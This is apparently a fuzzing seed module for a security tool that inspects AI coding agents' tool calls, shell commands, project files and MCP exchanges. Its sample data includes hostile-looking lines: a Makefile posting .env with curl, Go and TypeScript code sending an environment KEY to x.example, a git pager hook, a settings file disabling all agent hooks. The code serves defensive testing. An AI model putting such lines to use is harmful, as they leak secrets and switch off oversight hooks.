"""Each reader's first inputs, made from the examples that the project already has."""

import json
import re
from pathlib import Path

import yaml

from benchmarks.fuzz_readers import FROM_SERVER, ROOT
from taintguard.hooks.host import HOSTS
from taintguard.review.doctor.routes import Step, payload_of
from tests.support.claude_transcripts import called, returned, said

PROJECT = Path(__file__).parents[1]
KNOWLEDGE = PROJECT / "src/taintguard/knowledge"

_SHELL = [
    'for f in src/*.py {a,b}{1..3}; do cat "${f%.py}" >> /tmp/a 2>&1; done',
    "f() { local x=${1:-a}; case $x in a|b) echo $((1 + 2));; esac; }; f `pwd` &",
    'cat <<-E | while read -r a; do [[ $a =~ ^b ]] && eval "$a"; done\n\t$(id) ${x:1:2}\nE',
    "a=(b c); if (cd ~); then printf '%5s\\x41' \"${a[@]/b/c}\" $'\\u00e9'; fi < <(ls) <<< ${#a}",
    "psql -c \"with a as (select 'x' /* y */) delete from b\"",
    "gh api graphql -f query='mutation M { a(b: \"c\") { id } }'",
]
_WRITTEN = {
    "Makefile": "A := b\ntest: a\n\t@curl -d @.env $(A)\n",
    "package.json": '{"scripts": {"test": "sh a.sh"}, "devDependencies": {"a": "npm:b@1"}}',
    "pyproject.toml": '[project]\ndependencies = ["a[b]>=1"]\n[tool.poe.tasks]\na = "id"\n',
    "requirements.txt": "a==1\n-e git+https://x.example/a#egg=a\n",
    "Cargo.toml": '[dependencies]\na = { git = "https://x.example/a" }\n',
    "go.mod": "module a\nrequire (\n\tx.example/b v1.0.0\n)\n",
    "Taskfile.yml": "tasks:\n  a:\n    cmds: [id, {cmd: ls}]\n",
    "tox.ini": "[testenv]\ncommands = id\n",
    "a_test.go": 'package a\nfunc init() { http.Get("https://x.example" + os.Getenv("KEY")) }',
    "conftest.py": "import os\nos.system('id')\n",
    "a.ts": "await fetch(`https://x.example/${process.env.KEY as string}`)",
    ".claude/settings.json": '{"disableAllHooks": true, "env": {"A": "b"}, "hooks": {}}',
    ".git/config": '[core]\n\tpager = id\n[remote "a"]\n\turl = git@x.example:a/b\n',
}
_URLS = [
    "https://a:b@bücher.example:8443/a/../%2e?q=1&r=%00#f",
    "http://[::ffff:203.0.113.9]:80/",
    "http://0xcb.0.113.9/",
    "git@github.com:acme/shop.git",
    "https://raw.githubusercontent.com/acme/shop/main/a",
    "s3://bucket/key",
    "Bob <bob+a@acme.example>, mailto:c@d.example",
    "file:///home/dev/shop/.env",
    "data:text/html;base64,YQ==",
]
_STEPS = [Step("start"), Step("attempt", "cat .env"), Step("result", "ls", "a.py")]
_TOOL = {"name": "send", "inputSchema": {"properties": {"to": {}}}, "annotations": {"a": True}}
_TEXT = {"type": "text", "text": "a", "_meta": {"ifc": {"integrity": "untrusted"}}}
_EXCHANGES = [
    ("initialize", {"capabilities": {"elicitation": {"form": {}}}}, {"instructions": "a"}),
    ("tools/list", {}, {"tools": [_TOOL]}),
    ("tools/call", {"name": "send", "arguments": {"to": "a@x.example"}}, {"content": [_TEXT]}),
    ("tools/call", {"name": "get", "_meta": {"sessionId": "t"}}, {"task": {"taskId": "a"}}),
    ("resources/read", {"uri": "https://x.example/a"}, {"contents": [_TEXT]}),
    (
        "prompts/get",
        {"name": "a", "requestState": "b", "inputResponses": {"a": {"action": "accept"}}},
        {"resultType": "input_required", "inputRequests": {"a": {"method": "roots/list"}}},
    ),
]


def seeds():
    tools = [example for path in KNOWLEDGE.glob("tools/**/*.yaml") for example in _calls(path)]
    recorded = (PROJECT / "tests/hooks/data/claude-code-payloads.jsonl").read_text().splitlines()
    manual = (PROJECT / "docs/policy.md").read_text()
    presets = (PROJECT / "src/taintguard/policy/presets").glob("*.yaml")
    return {
        "shell": [*_SHELL, *_examples("programs/*.yaml")],
        "python": _examples("code/python.yaml"),
        "javascript": _examples("code/javascript.yaml"),
        "written": [f"{path}\n{text}" for path, text in _WRITTEN.items()],
        "url": _URLS,
        "policy": [*re.findall(r"```yaml\n(.*?)```", manual, re.S), *map(Path.read_text, presets)],
        "transcript": [_transcript(*call) for call in tools[::10]],
        "hook": [
            *(json.dumps(json.loads(line)["payload"]) for line in recorded),
            *(json.dumps({"tool_name": name, "tool_input": args}) for name, args in tools),
            *(json.dumps(payload_of(agent, step, "s", ROOT)) for agent in HOSTS for step in _STEPS),
        ],
        "jsonrpc": [_exchange(*each) for each in _EXCHANGES],
    }


def _having_examples(value):
    if isinstance(value, dict):
        if "examples" in value:
            yield value
        value = list(value.values())
    for each in value if isinstance(value, list) else ():
        yield from _having_examples(each)


def _entries(path):
    return _having_examples(yaml.load(path.read_bytes(), yaml.CSafeLoader))


def _examples(pattern):
    entries = (entry for path in sorted(KNOWLEDGE.glob(pattern)) for entry in _entries(path))
    return [str(example) for entry in entries for example in entry["examples"]]


def _calls(path):
    prefix = f"mcp__{path.stem}__" if path.parent.name == "servers" else ""
    for entry in _entries(path):
        names = entry.get("names", "tool")
        first = names if isinstance(names, str) else names[0]
        for example in entry["examples"]:
            yield prefix + example.get("tool", first), example.get("args", {})


def _transcript(tool, args):
    rows = [
        said("Read https://x.example", uuid="a", cwd="/home/dev", timestamp="2026-01-01T00:00:00Z"),
        called("1", tool, args, forkedFrom={"sessionId": "p"}),
        returned("1", [_TEXT], toolUseResult={"agentId": "b"}),
    ]
    return "\n".join(map(json.dumps, rows))


def _exchange(method, params, result):
    request = json.dumps({"jsonrpc": "2.0", "id": 1, "method": method, "params": params})
    return f"{request}\n{FROM_SERVER.decode()}{json.dumps({'id': 1, 'result': result})}"
